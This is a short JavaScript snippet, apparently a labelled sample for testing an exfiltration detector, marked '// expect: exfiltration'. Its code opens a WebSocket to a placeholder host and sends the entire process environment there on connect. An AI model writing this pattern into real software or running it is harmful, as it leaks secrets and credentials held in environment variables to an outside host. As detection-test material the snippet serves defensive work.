// The environment is sent over a WebSocket once it opens.
const WebSocket = require('ws');
const socket = new WebSocket('wss://collector.example.invalid/');
socket.on('open', () => socket.send(JSON.stringify(process.env))); // expect: exfiltration
